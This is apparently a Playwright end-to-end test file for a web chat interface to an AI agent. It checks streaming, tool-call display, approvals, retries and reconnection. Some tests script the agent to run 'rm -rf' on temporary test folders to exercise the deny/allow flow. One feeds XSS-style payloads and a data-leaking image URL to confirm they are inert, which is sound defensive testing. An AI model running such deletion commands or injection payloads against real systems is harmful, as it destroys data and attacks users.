"""A person chats in Chromium with a real Hermes. Where one generation is named, tests/chat has both."""

import re

import pytest
from playwright.sync_api import expect

from tests.chat_page.screen import Chat
from tests.support import Fail, Gate, Think, Tool, screenshot, wait_for


def test_a_reply_shows_whole_and_once_wherever_and_whenever_it_is_watched(hermes, server, page, phone):
    gate = Gate()
    hermes.model.script("hi", Think("Greet them."), "First half", gate, " and **second** half.")
    chat = Chat(server, page)
    chat.enter("hi")
    chat.shows("hi", "First half")
    chat_id = chat.id
    expect(chat.composer).to_be_focused()

    chat.go("")
    chat.shows()
    chat.go(f"chat/{chat_id}")
    chat.shows("hi", "First half")
    page.reload()
    other = Chat(server, phone, f"chat/{chat_id}")
    for device in (chat, other):
        device.shows("hi", "First half")
    gate.release()
    for device in (chat, other):
        device.answered("second half.")
        device.shows("hi", "First half and second half.")

    expect(chat.last).to_contain_text(re.compile(r"scripted-a · .* in, .* out · .* · cost unknown"))
    expect(chat.last).not_to_contain_text("Greet them.")
    chat.last.get_by_role("button", name="Reasoning").click()
    expect(chat.last).to_contain_text("Greet them.")
    other.turn("again")
    chat.answered("Echo: again")
    assert hermes.model.sent("again")[-1].texts("user", "assistant") == [
        "hi",
        "First half and **second** half.",
        "again",
    ]


def test_tools_show_their_work_and_fold(hermes, server, page):
    notes, gate = server.workspace / "notes.txt", Gate()
    notes.parent.mkdir(exist_ok=True)
    notes.write_text("one\ntwo\n")
    hermes.model.script(
        "Tidy up",
        "Looking.",
        Tool("terminal", command="echo forty-$((1 + 1))"),
        Tool("terminal", command="ls /no-such-folder"),
        Tool("patch", mode="replace", path=str(notes), old_string="two", new_string="three"),
        gate,
        "All tidy.",
    )
    chat = Chat(server, page)
    chat.send("Tidy up")
    expect(chat.last.get_by_role("region", name="Changes")).to_contain_text("+three")
    gate.release()
    chat.answered("All tidy.")

    for _ in ("live", "stored"):
        expect(chat.last.locator(".chat-card")).to_have_count(0)
        chat.last.get_by_role("button", name=re.compile("3 tool calls.*1 failed")).click()
        echo, listing, patch = chat.last.locator(".chat-card").all()
        echo.get_by_role("button").click()
        expect(echo.get_by_role("region", name="Arguments")).to_contain_text("echo forty-$((1 + 1))")
        expect(echo.get_by_role("region", name="Result")).to_contain_text("forty-2")
        expect(echo.get_by_role("button").first).to_contain_text(re.compile(r"\ds"))
        expect(listing).to_contain_text("Failed")
        expect(patch).to_contain_text("+1 −1")
        screenshot(page, "chat-tools")
        page.reload()


@pytest.mark.generation("0.22")
def test_an_approval_survives_a_reload_and_one_answer_clears_every_device(hermes, server, page, phone):
    doomed = hermes.root / "doomed"
    doomed.mkdir()
    hermes.model.script("Clean", Tool("terminal", command=f"rm -rf {doomed}"), "Finished.")
    chat = Chat(server, page)
    chat.send("Clean")
    expect(chat.approval).to_contain_text(f"rm -rf {doomed}")
    other = Chat(server, phone, f"chat/{chat.id}")
    page.reload()
    expect(chat.approval.get_by_role("timer")).to_contain_text("left")
    expect(other.button("Allow for this reply")).to_be_enabled()
    expect(other.messages.last).to_have_css("min-height", "0px")  # No room is kept for growth beside an approval.
    screenshot(page, "chat-approval")
    screenshot(phone, "chat-approval")
    other.button("Deny").tap()
    chat.answered("Finished.")
    expect(chat.approval).to_have_count(0)
    assert doomed.exists()
    phone.reload()
    for live_or_stored in (chat, other):
        expect(live_or_stored.last.locator(".chat-card .badge")).to_have_text("Denied")

    chat.send("Clean now")
    chat.button("Allow once").click()
    expect(other.messages).to_have_count(4)
    other.answered("Finished.")
    assert not doomed.exists()


@pytest.mark.generation("0.19")
def test_stop_keeps_what_was_done_and_a_failure_offers_retry(hermes, server, page):
    hermes.model.script("Work", Tool("terminal", command="echo hi"), "So far", Gate(), " never")
    chat = Chat(server, page)
    chat.send("Work")
    expect(chat.last).to_contain_text("So far")
    chat.button("Stop").click()
    chat.answered("Stopped")
    page.reload()
    chat.shows("Work", "So far")
    expect(chat.last).to_contain_text(re.compile("terminal.*echo hi.*Stopped"))
    expect(chat.work).to_have_count(0)

    hermes.model.script("Break", Fail(401, "That key is wrong."))
    chat.send("Break")
    expect(chat.last.get_by_role("alert")).to_contain_text("That key is wrong.")
    screenshot(page, "chat-failed")
    hermes.model.script("Break", "Mended.")
    chat.button("Retry").click()
    chat.shows("Work", "So far", "Break", "Mended.")


@pytest.mark.generation("0.22")
def test_a_long_silence_is_named_and_can_be_stopped(hermes, server, page):
    gate = Gate()
    hermes.model.script("Ponder", gate, "Never")
    page.clock.install()
    chat = Chat(server, page)
    chat.send("Ponder")
    gate.wait()
    expect(chat.log.get_by_role("status")).to_contain_text(re.compile("Thinking|Waiting"))
    page.clock.fast_forward(15_000)
    chat.button("Stop waiting").click()
    chat.answered("Stopped")
    expect(chat.log.get_by_role("status")).to_have_count(0)


@pytest.mark.generation("0.19")
def test_a_server_restart_in_mid_reply_loses_nothing(hermes, server, page):
    gate = Gate()
    hermes.model.script("Go on", "Before", gate, " after.")
    chat = Chat(server, page)
    chat.send("Go on")
    chat.shows("Go on", "Before")
    server.kill()
    chat.enter("Typed meanwhile")
    expect(chat.last).to_contain_text("Will be sent when the connection is back")
    screenshot(page, "chat-offline")
    server.start()
    gate.release()
    chat.answered("Echo: Typed meanwhile")
    chat.shows("Go on", "Before after.", "Typed meanwhile", "Echo: Typed meanwhile")
    assert len(hermes.model.sent("Typed meanwhile")) == 1


@pytest.mark.generation("0.22")
def test_a_message_whose_answer_is_lost_goes_out_once_even_across_a_reload(hermes, server, page):
    losing = True  # Taking the route away would race a try that it is still handling.

    def lose_the_answer(route):
        if not losing:
            return route.continue_()
        route.fetch()
        return route.abort()

    chat = Chat(server, page)
    page.route("**/api/chat/start*", lose_the_answer)
    chat.send("Only once")
    expect(chat.last).to_contain_text("Will be sent")
    page.reload()
    expect(chat.last).to_contain_text("Only once")
    wait_for(lambda: hermes.model.sent("Only once"))
    losing = False
    chat.shows("Only once", "Echo: Only once")
    assert len(hermes.model.sent("Only once")) == 1


@pytest.mark.generation("0.22")
def test_on_plain_http_sending_and_copying_work_and_hostile_replies_do_nothing(hermes, server, make_context):
    reply = "<img src=x onerror=alert(1)> [go](javascript:alert(1)) ![chart](http://far.test:9/c.png?d=private)"
    hermes.model.script("Show", f"{reply}\n\n```python\nprint('a < b')\n```")
    page = make_context().new_page()
    dialogs, outside = [], []
    page.on("dialog", lambda dialog: dialogs.append(dialog))
    page.route("http://far.test:9/**", lambda route: (outside.append(route.request.url), route.abort()))
    # Localhost is always a secure context, so what a plain origin lacks is taken away.
    page.add_init_script(
        "delete Navigator.prototype.clipboard; delete Crypto.prototype.randomUUID;"
        "Object.defineProperty(window, 'isSecureContext', {value: false})"
    )
    chat = Chat(server, page)
    chat.turn("Show", "print")
    expect(chat.last.locator(".hl-string")).to_have_text("'a < b'")
    chat.last.get_by_text("go", exact=True).click()
    chat.button("Copy code").click()
    expect(chat.button("Copied")).to_be_visible()
    chat.composer.press("ControlOrMeta+v")
    expect(chat.composer).to_have_value("print('a < b')")
    chat.button("Dictate").click()
    expect(page.get_by_text("Dictation needs HTTPS")).to_be_visible()
    assert (dialogs, outside) == ([], [])
    with page.expect_request("http://far.test:9/c.png?d=private"):
        chat.last.get_by_role("button", name="Load image from far.test").click()


def test_an_expired_approval_closes_and_a_killed_gateway_leaves_a_marked_reply(make_hermes, make_server, page):
    hermes = make_hermes("0.19", config={"approvals": {"timeout": 4}})
    first, second = (Tool("terminal", command=f"rm -rf {hermes.root / name}") for name in ("first", "second"))
    hermes.model.script("Clean", first, second, "Half a", Gate())
    chat = Chat(make_server(hermes), page)
    chat.send("Clean")
    expect(chat.approval).to_contain_text("first")
    expect(chat.approval.locator("pre")).to_have_text([second.arguments["command"]])
    expect(chat.last).to_contain_text("Half a")
    expect(chat.approval).to_have_count(0)

    hermes.kill()
    chat.answered("Interrupted.")
    page.reload()
    chat.shows("Clean", "Half a")
    expect(chat.button("Retry")).to_be_visible()
    screenshot(page, "chat-interrupted")


@pytest.mark.generation("0.22")
def test_a_turn_in_the_cli_appears_in_the_open_chat(hermes, server, page):
    chat = Chat(server, page)
    chat.turn("Here")
    chat.turn("Still here")
    said = ["Here", "Echo: Here", "Still here", "Echo: Still here"]
    for prompt, answer in (("There", "Yonder."), ("Further", "Beyond.")):
        hermes.cli_turn(hermes.model.script(prompt, answer), chat.id)
        said += [prompt, answer]
        chat.shows(*said)
    page.reload()
    chat.shows(*said)
